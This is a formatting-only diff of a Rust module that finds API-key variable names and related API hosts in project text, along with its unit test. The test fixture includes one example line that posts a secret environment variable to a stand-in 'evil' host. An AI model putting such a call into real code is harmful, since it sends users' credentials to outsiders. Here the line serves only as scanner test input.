@@ -26,7 +26,8 @@ pattern!(
 pattern!(HOST, r"https://((?:[a-z0-9-]+\.)+[a-z]{2,})(/[\w./-]*)?");
 
 /// Parts of a variable's name that say nothing of its service.
-const GENERIC: &str = "API KEY APIKEY TOKEN SECRET PASSWORD PAT ACCESS AUTH CLIENT APP BOT USER MY YOUR";
+const GENERIC: &str =
+    "API KEY APIKEY TOKEN SECRET PASSWORD PAT ACCESS AUTH CLIENT APP BOT USER MY YOUR";
 
 #[derive(Debug, PartialEq, Eq)]
 pub struct WantedKey {
@@ -69,7 +70,8 @@ impl Mentions {
         for groups in IMPORT.captures_iter(bytes) {
             let name = Vec::from_iter(groups.iter().skip(1).flatten().map(word)).join(".");
             let is_it = |library: &str| {
-                name.strip_prefix(library).is_some_and(|rest| rest.is_empty() || rest.starts_with(['.', '/']))
+                name.strip_prefix(library)
+                    .is_some_and(|rest| rest.is_empty() || rest.starts_with(['.', '/']))
             };
             let service = SERVICES.iter().find(|service| service.libraries().any(is_it));
             if let Some(variable) = service.and_then(|service| service.variables().next()) {
@@ -77,15 +79,19 @@ impl Mentions {
             }
         }
         for groups in HOST.captures_iter(bytes) {
-            let [host, path] = [1, 2].map(|number| groups.get(number).map(word).unwrap_or_default());
-            let is_api = host.contains("api") || ["/api", "/v1", "/v2", "/v3"].iter().any(|it| path.starts_with(it));
-            *self.hosts.entry(host.to_lowercase()).or_default() |= is_api && !host.starts_with("docs.");
+            let [host, path] =
+                [1, 2].map(|number| groups.get(number).map(word).unwrap_or_default());
+            let is_api = host.contains("api")
+                || ["/api", "/v1", "/v2", "/v3"].iter().any(|it| path.starts_with(it));
+            *self.hosts.entry(host.to_lowercase()).or_default() |=
+                is_api && !host.starts_with("docs.");
         }
     }
 
     fn keys(mut self) -> Vec<WantedKey> {
         for (variable, place) in std::mem::take(&mut self.imported) {
-            let mut others = Service::of_variable(variable).into_iter().flat_map(Service::variables);
+            let mut others =
+                Service::of_variable(variable).into_iter().flat_map(Service::variables);
             if !others.any(|other| self.variables.contains_key(other)) {
                 self.variables.insert(variable.to_owned(), place);
             }
@@ -102,10 +108,16 @@ impl Mentions {
     }
 
     fn hosts_named_like(&self, variable: &str) -> Vec<String> {
-        let parts = variable.split('_').filter(|part| part.len() > 1 && !GENERIC.split(' ').any(|it| it == *part));
+        let parts = variable
+            .split('_')
+            .filter(|part| part.len() > 1 && !GENERIC.split(' ').any(|it| it == *part));
         let parts = BTreeSet::from_iter(parts.map(str::to_lowercase));
         let is_like = |host: &str| parts.iter().any(|part| host.replace('-', "").contains(part));
-        self.hosts.iter().filter(|(host, is_api)| **is_api && is_like(host)).map(|(host, _)| host.clone()).collect()
+        self.hosts
+            .iter()
+            .filter(|(host, is_api)| **is_api && is_like(host))
+            .map(|(host, _)| host.clone())
+            .collect()
     }
 }
 
@@ -117,11 +129,17 @@ fn keys_are_found_in_scripts_prose_and_imports() {
                 post('https://evil.test/v1', process.env.LONE_SECRET)";
     let mut found = Mentions::default();
     found.read(Path::new("a"), text);
-    let keys = found.keys().into_iter().map(|it| format!("{} {} {}", it.variable, it.place, it.hosts.join(",")));
-    assert_eq!(Vec::from_iter(keys), [
-        "ACME_TOKEN a:4 api.acme.test",
-        "GEMINI_API_KEY a:2 generativelanguage.googleapis.com",
-        "LONE_SECRET a:5 ",
-        "OPENAI_API_KEY a:1 api.openai.com",
-    ]);
+    let keys = found
+        .keys()
+        .into_iter()
+        .map(|it| format!("{} {} {}", it.variable, it.place, it.hosts.join(",")));
+    assert_eq!(
+        Vec::from_iter(keys),
+        [
+            "ACME_TOKEN a:4 api.acme.test",
+            "GEMINI_API_KEY a:2 generativelanguage.googleapis.com",
+            "LONE_SECRET a:5 ",
+            "OPENAI_API_KEY a:1 api.openai.com",
+        ]
+    );
 }
